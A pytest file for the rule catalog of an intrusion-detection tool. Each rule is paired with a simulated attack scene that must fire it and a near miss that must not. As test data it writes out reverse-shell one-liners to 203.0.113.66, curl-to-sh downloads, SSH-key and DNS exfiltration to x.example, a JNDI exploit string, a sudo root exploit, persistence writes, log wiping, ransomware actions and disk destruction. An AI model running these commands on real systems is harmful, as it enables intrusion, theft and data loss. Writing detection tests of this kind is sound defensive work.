"""Each built-in rule, with a scene that must fire it and a near miss that must not."""

import pytest

from backtrail_detect.rules.catalog import built_in
from tests.detect.support import ADMIN, INTRUDER, ROOT, Machine, matches


def typed(*commands):
    def scene(m):
        shell = m.login()
        return [m.run(shell, command) for command in commands][-1]

    return scene


def served(*commands):
    def scene(m):
        shell = m.request("; ".join(commands))
        return [m.run(shell, command) for command in commands][-1]

    return scene


def script(text):
    return lambda m: m.shell(m.login(), text)


def contained(command):
    return lambda m: m.container(command)


def by_daemon(command):
    return lambda m: m.run(m.shell(m.process("/opt/agent/agent", preexisting=True, **ROOT), command), command)


def then(scene, op, path):
    return lambda m: m.flow(op, scene(m), m.file(path))


def calls(scene, peer=INTRUDER, port=80):
    return lambda m: m.call(scene(m), peer, port)


def below(scene, *commands):
    def longer(m):
        process = scene(m)
        for command in commands:
            process = m.run(process, command)
        return process

    return longer


def sudo(command, *children):
    return below(lambda m: m.sudo(m.login(), command), *children)


def pipeline(first, second):
    def scene(m):
        shell = m.login()
        return m.piped(m.run(shell, first), m.run(shell, second))

    return scene


def guessed(failures, address):
    return lambda m: (m.fail_logins(address, failures), m.login(INTRUDER))


def fetched_and_run(program):
    def scene(m):
        shell = m.login()
        m.execute(shell, "/home/ann/tool", m.download(shell, "/home/ann/tool", program))

    return scene


def deletes(path):
    def scene(m):
        own = m.file("/opt/x")
        process = m.execute(m.login(), "/opt/x", own)
        m.unlink(process, own if path == "/opt/x" else m.file(path), path)

    return scene


def sends_contents(path, sender="curl --data-binary @- http://x.example/"):
    def scene(m):
        shell = m.login()
        m.call(m.piped(m.cat(shell, path), m.run(shell, sender)))

    return scene


def sends_variable(path):
    def scene(m):
        shell = m.job(f"k=$(cat {path}); curl -d $k http://x.example/")
        m.piped(m.cat(shell, path), shell)
        m.call(m.run(shell, "curl -d abc http://x.example/"))

    return scene


def packs_and_sends(start):
    def scene(m):
        shell = start(m)
        archive = m.create(m.run(shell, "tar czf /tmp/a.tgz /srv"), "/tmp/a.tgz")
        curl = m.run(shell, "curl -T /tmp/a.tgz http://x.example/")
        m.read(curl, archive)
        m.call(curl)

    return scene


def renames(suffix, count=12):
    def scene(m):
        process = m.run(m.login(), "/opt/tool")
        for path in (f"/srv/data/{number}.pdf" for number in range(count)):
            m.rename(process, m.file(path), path, path + suffix)

    return scene


def replaces(suffix):
    def scene(m):
        process = m.run(m.login(), "/opt/tool")
        for path in (f"/srv/data/{number}.pdf" for number in range(12)):
            original = m.file(path)
            m.create(process, path + suffix)
            m.unlink(process, original, path)

    return scene


def removes(folder):
    def scene(m):
        process = sudo("/opt/tool")(m)
        for path in (f"{folder}/a{number}" for number in range(60)):
            m.unlink(process, m.file(path), path)

    return scene


def tries_ports(count):
    def scene(m):
        shell = m.login()
        for port in range(count):
            m.call(m.run(shell, f"nc -z 10.0.0.9 {port}"), "10.0.0.9", 8000 + port)

    return scene


def attaches(command):
    return lambda m: m.flow("ptrace", m.run(m.login(), command), m.nginx)


def asks(*urls, status=200):
    def scene(m):
        for url in urls:
            m.describe(m.arrive(m.nginx, INTRUDER, 80), request=f"GET {url}", http_status=status)

    return scene


COMMANDS = [f"/a/b.php?cmd={command}" for command in ("id", "uname+-a", "cat%20/etc/hosts", "ls+/")]


def explores(*commands):
    return lambda m: [m.request(command) for command in commands]


def redirects_job(peer):
    def scene(m):
        settings = m.file("/etc/report.conf")
        for address in (ADMIN, peer):
            curl = m.run(m.job("report"), "curl -K /etc/report.conf")
            m.read(curl, settings)
            m.call(curl, address)
            m.write(m.run(m.login("192.0.2.99"), "vim"), settings)

    return scene


def persists(path):
    """By hand it counts, and as a package's own file it does not."""
    return then(sudo(f"tee {path}"), "write", path), then(sudo("dpkg -i x.deb"), "write", path)


CASES = {
    "server-started-shell": (served("true"), lambda m: m.job("true")),
    "server-started-helper": (served("convert a.png b.png"), served("convert a.png b.png", "ls")),
    "command-injected": (by_daemon("ping -c 1 a; id"), by_daemon("uname -a; id")),
    "stray-program-took-orders": (
        below(typed("/home/ann/splunkd -server http://203.0.113.66"), "sh -c ps"),
        below(typed("/home/ann/.local/bin/tool --api http://203.0.113.66"), "sh -c ps"),
    ),
    "dropped-program-gave-root": (
        lambda m: m.run(m.run(typed("/tmp/x")(m), "pkexec a", euid=0), "sh", **ROOT),
        lambda m: m.sudo(typed("/tmp/x")(m), "sh"),
    ),
    "dropped-program-opened-shell": (below(typed("/tmp/x"), "sh"), below(typed("/tmp/x"), "sh setup.sh")),
    "file-copied-out": (typed("scp a ann@x.example:"), typed("scp ann@x.example:a .")),
    "system-files-deleted": (removes("/usr/bin"), removes("/usr/local/go/bin")),
    "server-wrote-page": (
        lambda m: m.create(m.nginx, "/var/www/uploads/a.php"),
        lambda m: m.create(m.nginx, "/var/www/cache/a.php"),
    ),
    "server-looked-up-code": (calls(typed("java -jar a.jar"), port=1389), calls(typed("java -jar a.jar"), port=389)),
    "command-in-request": (asks(COMMANDS[0]), asks("/a/b.php?page=2&sort=id")),
    "web-shell-session": (asks(*COMMANDS), asks(*COMMANDS, status=404)),
    "exploit-request": (asks("/?q=${jndi:ldap://x}"), asks("/?q=jndi")),
    "download-from-address": (
        typed("wget http://203.0.113.66/a -O /tmp/a"),
        typed("wget http://x.example/a -O /tmp/a"),
    ),
    "server-explored-by-hand": (
        explores("pwd", "ls -l", "uname -a", "cat a"),
        explores("ls a", "ls b", "ls c", "ls d"),
    ),
    "forced-interactive-shell": (typed("bash -i"), typed("bash")),
    "library-preloaded": (typed("sudo LD_PRELOAD=/tmp/x.so find"), typed("env LD_PRELOAD=/usr/lib/libjemalloc.so a")),
    "server-made-executable": (served("chmod +x a"), served("chmod 644 a")),
    "job-redirected": (redirects_job(INTRUDER), redirects_job(ADMIN)),
    "shell-copied": (typed("cp /bin/bash /tmp/b"), typed("cp /bin/bash /srv/jail/bin/")),
    "system-program-changed": persists("/usr/sbin/sshd"),
    "credentials-captured": (sudo("gcore 812"), sudo("tcpdump -i eth0")),
    "data-in-name-lookups": (
        typed(*(f"dig {number:040x}.x.example" for number in range(12))),
        typed(*(f"dig web{number}.example" for number in range(12))),
    ),
    "login-after-failures": (guessed(9, INTRUDER), guessed(9, ADMIN)),
    "password-guessing": (guessed(25, INTRUDER), guessed(3, INTRUDER)),
    "hop-to-another-host": (calls(typed("ssh db1"), port=22), calls(typed("ssh db1"), port=53)),
    "shell-on-socket": (calls(typed("bash -i"), port=4444), calls(typed("bash wait-for-it.sh"), port=5432)),
    "reverse-shell-command": (script("bash -i >& /dev/tcp/203.0.113.66/4444 0>&1"), script("echo >/dev/tcp/db/5432")),
    "terminal-upgrade": (
        typed("""python3 -c 'import pty; pty.spawn("/bin/bash")'"""),
        typed("python3 -c 'import pty'"),
    ),
    "download-run": (fetched_and_run("curl"), fetched_and_run("gcc")),
    "download-piped-to-shell": (pipeline("curl http://x.example/", "sh"), pipeline("curl http://x.example/", "jq .")),
    "server-fetched-file": (served("wget http://x.example/a"), served("curl http://localhost/health")),
    "encoded-command": (script("echo aWQ= | base64 -d | sh"), script("echo aWQ= | base64 -d >key")),
    "run-from-memory": (typed("/memfd:x"), typed("/memfd:runc_cloned:/proc/self/exe init")),
    "run-from-deleted-file": (deletes("/opt/x"), deletes("/opt/x.pid")),
    "run-through-loader": (
        typed("/lib64/ld-linux-x86-64.so.2 /opt/x"),
        typed("/lib64/ld-linux-x86-64.so.2 --verify a"),
    ),
    "run-from-scratch": (typed("/tmp/x"), below(typed("apt-get install x"), "/tmp/x.config")),
    "run-from-hiding": (typed("/dev/shm/x"), typed("/tmp/x")),
    "dropped-program-called-out": (calls(typed("/tmp/x")), calls(typed("/tmp/x"), "127.0.0.1")),
    "server-compiled-code": (served("gcc x.c"), typed("gcc x.c")),
    "tunnel": (typed("ssh -fNR 2222:localhost:22 x.example"), typed("ssh -L 5432:db:5432 x.example")),
    "server-asked-identity": (served("id"), below(served("sh /usr/local/bin/report"), "id -u")),
    "unattended-identity-check": (by_daemon("whoami"), typed("whoami")),
    "discovery-burst": (typed("id", "uname -a", "ip a", "ss -tlnp", "ps aux"), typed("id", "id", "id", "ps", "ls")),
    "search-for-privileges": (typed("find / -perm -4000"), typed("find /srv -perm 644")),
    "network-scan": (typed("nmap 10.0.0.0/24"), typed("ping 10.0.0.1")),
    "many-ports-tried": (tries_ports(25), tries_ports(3)),
    "root-without-login": (
        lambda m: m.run(m.login(), "/tmp/b -p", euid=0),
        lambda m: m.run(m.login(), "passwd", euid=0),
    ),
    "known-root-exploit": (typed("sudo -u#-1 id"), typed("sudo -u postgres id")),
    "server-got-root-shell": (
        lambda m: m.sudo(m.request("sudo bash"), "bash"),
        lambda m: m.sudo(m.request("sudo reload"), "bash /usr/local/sbin/reload"),
    ),
    "server-switched-user": (served("su ann"), typed("su ann")),
    "sudo-shell-escape": (sudo("less /etc/motd", "sh -c sh", "sh"), sudo("less /etc/motd", "sh -c lesspipe")),
    "sudo-tool-ran-command": (sudo("find . -exec sh", "sh -c id"), sudo("tar czf a b", "sh -c gzip")),
    "setuid-granted": (typed("chmod u+s /tmp/b"), typed("chmod 2775 /srv/share")),
    "process-injection": (attaches("/tmp/inject 1"), attaches("strace -p 1")),
    "container-changed-host": (
        then(contained("tee x"), "write", "/host/etc/cron.d/x"),
        then(contained("tee x"), "write", "/etc/cron.d/x"),
    ),
    "container-reached-for-host": (contained("nsenter -t 1 -m sh"), sudo("nsenter -t 1 -m sh")),
    "container-given-host": (typed("docker run -v /:/mnt alpine"), typed("docker run -v /:/rootfs:ro exporter")),
    "persistence-scheduled-job": persists("/etc/cron.d/x"),
    "persistence-service": persists("/etc/systemd/system/x.service"),
    "persistence-ssh-key": persists("/root/.ssh/authorized_keys"),
    "persistence-account": persists("/etc/passwd"),
    "persistence-sudoers": persists("/etc/sudoers.d/x"),
    "persistence-sign-in": persists("/etc/pam.d/sshd"),
    "persistence-preload": persists("/etc/ld.so.preload"),
    "persistence-shell-profile": persists("/root/.bashrc"),
    "persistence-boot-script": persists("/etc/rc.local"),
    "persistence-hook": persists("/etc/apt/apt.conf.d/99x"),
    "second-root-account": (sudo("useradd -o -u 0 toor"), sudo("useradd -u 1001 bob")),
    "kernel-module-inserted": (sudo("insmod /tmp/x.ko"), sudo("insmod /lib/modules/6.1/kernel/x.ko")),
    "secret-read": (
        lambda m: m.cat(m.login(), "/root/.ssh/id_rsa"),
        lambda m: m.cat(m.login(), "/root/.ssh/id_rsa.pub"),
    ),
    "password-hashes-read": (sudo("cat /etc/shadow"), sudo("ls -l /etc/shadow")),
    "search-for-secrets": (typed("find / -name id_rsa"), typed("find / -name core")),
    "secret-sent": (sends_contents("/root/.ssh/id_rsa"), sends_contents("/srv/report.csv")),
    "secret-near-a-send": (sends_variable("/etc/shop/api.key"), sends_variable("/etc/hostname")),
    "file-uploaded": (typed("curl -T a http://x.example/"), typed("curl -O http://x.example/a")),
    "staged-file-uploaded": (
        typed("curl -T /var/tmp/.x/a http://x.example/"),
        typed("curl -T /var/tmp/x/a http://x.example/"),
    ),
    "archive-sent": (packs_and_sends(Machine.login), packs_and_sends(lambda m: m.job("backup"))),
    "logs-wiped": (
        then(sudo("truncate -s 0 x"), "truncate", "/var/log/auth.log"),
        then(sudo("logrotate -f x"), "truncate", "/var/log/auth.log"),
    ),
    "history-wiped": (
        typed("rm /root/.bash_history"),
        then(Machine.login, "truncate", "/root/.bash_history"),
    ),
    "defences-disabled": (sudo("systemctl stop auditd"), sudo("systemctl restart auditd")),
    "traces-disguised": (typed("touch -r /bin/ls /bin/x"), typed("touch /tmp/x")),
    "hidden-file-dropped": (
        then(typed("tar cf a b"), "create", "/tmp/.a"),
        then(typed("vim a"), "create", "/tmp/.a.swp"),
    ),
    "masquerading": (typed("/tmp/kworker"), typed("/usr/sbin/crond")),
    "mass-rename": (renames(".x7q"), renames(".1")),
    "files-locked": (renames(".locked", 3), renames(".locked", 1)),
    "mass-encryption": (
        typed(*(f"openssl enc -aes-256-cbc -in {number}" for number in range(9))),
        typed("openssl enc -aes-256-cbc -in backup.tar"),
    ),
    "ransom-note": (
        then(typed("tee x"), "write", "/srv/HOW_TO_DECRYPT.txt"),
        then(typed("tee x"), "write", "/srv/README.txt"),
    ),
    "miner": (typed("/opt/x -o stratum+tcp://pool.example:3333"), typed("grep -r stratum+tcp:// /etc")),
    "destruction": (sudo("dd if=/dev/zero of=/dev/sda"), sudo("dd if=/dev/zero of=/swapfile")),
}


def found(store, scene):
    machine = Machine()
    scene(machine)
    return matches(store, machine)


def test_every_rule_has_a_case_a_technique_and_a_reason():
    assert CASES.keys() == built_in().keys()
    for entry in built_in().values():
        assert entry.rule.summary.techniques
        assert entry.rule.summary.tactic
        assert not entry.rule.reason.startswith(entry.rule.summary.title)


@pytest.mark.parametrize("rule", CASES)
def test_a_rule_fires(store, rule):
    assert rule in found(store, CASES[rule][0])


@pytest.mark.parametrize("rule", CASES)
def test_a_near_miss_does_not_fire(store, rule):
    assert rule not in found(store, CASES[rule][1])


@pytest.mark.parametrize(
    "command",
    [
        "nc -e /bin/sh 203.0.113.66 4444",
        "ncat 203.0.113.66 4444 -e /bin/bash",
        "sh -c 'rm /tmp/f;mkfifo /tmp/f;cat /tmp/f|/bin/sh -i 2>&1|nc 203.0.113.66 4444 >/tmp/f'",
        "bash -c '0<&196;exec 196<>/dev/tcp/203.0.113.66/4444; sh <&196 >&196 2>&196'",
        "socat tcp:203.0.113.66:4444 exec:'bash -li',pty,stderr",
        "python3 -c 'import socket,os;s=socket.socket();s.connect((h,1));os.dup2(s.fileno(),0)'",
        """php -r '$s=fsockopen("203.0.113.66",1);exec("/bin/sh -i <&3 >&3");'""",
        "busybox nc 203.0.113.66 4444 -e sh",
    ],
)
def test_the_usual_reverse_shells_show_in_a_command_line_alone(store, command):
    assert found(store, typed(command))["reverse-shell-command"] == "high"


@pytest.mark.parametrize(("suffix", "fires"), [(".x7q", True), (".gz", False)])
def test_copies_that_replace_their_originals_count_as_renames(store, suffix, fires):
    assert ("mass-rename" in found(store, replaces(suffix))) is fires


def test_the_same_act_is_graver_on_behalf_of_a_server(store):
    assert found(store, then(served("tee x"), "write", "/etc/cron.d/x"))["persistence-scheduled-job"] == "high"


def test_a_servers_command_cannot_pass_for_ansibles(store):
    assert found(store, lambda m: m.run(m.request("id && sleep 0"), "id"))["server-asked-identity"] == "high"


@pytest.mark.parametrize(("start", "fires"), [(Machine.login, True), (lambda m: m.init, False)])
def test_programs_that_start_together_are_a_pipeline_unless_a_daemon_started_them(store, start, fires):
    def scene(m):
        parent = start(m)
        m.run(parent, "curl http://x.example/"), m.run(parent, "sh")

    assert ("download-piped-to-shell" in found(store, scene)) is fires


def editor_with_a_terminal(m):
    editor = m.run(m.login(), "/home/ann/.vscode-server/node server.js")
    m.arrive(editor, "127.0.0.1", 40000)
    m.run(m.run(editor, "bash --init-file x"), "id")


def another_login_server(m):
    gateway = m.run(m.init, "/usr/local/bin/teleport")
    m.arrive(gateway, ADMIN, 3022)
    m.run(m.run(gateway, "bash", uid=1000, euid=1000, login_uid=1000, session=7), "id")


@pytest.mark.parametrize(
    "scene",
    [
        editor_with_a_terminal,
        another_login_server,
        then(sudo("cp a b"), "write", "/backup/etc/passwd"),
        then(sudo("rm b"), "unlink", "/backup/var/log/auth.log"),
    ],
)
def test_work_that_resembles_an_intrusion_matches_nothing(store, scene):
    assert found(store, scene) == {}


def backs_up_keys(m):
    shell = m.job("backup")
    m.call(m.piped(m.cat(shell, "/etc/shop/tls.key", "tar"), m.run(shell, "curl -T - http://vault.example/")))


@pytest.mark.parametrize("scene", [backs_up_keys, sends_contents("/etc/shop/token", "curl -H @- http://api.example/")])
def test_a_secret_that_is_backed_up_or_signed_in_with_is_not_stolen(store, scene):
    assert "secret-sent" not in found(store, scene)


def test_a_parent_that_gives_up_root_later_has_not_given_its_child_anything(store):
    def scene(m):
        entrypoint = m.run(m.init, "/opt/entrypoint")
        m.shell(entrypoint, "chown app /data")
        m.flow("setuid", entrypoint, entrypoint)
        m.describe(entrypoint, uid=999, euid=999)

    assert found(store, scene) == {}
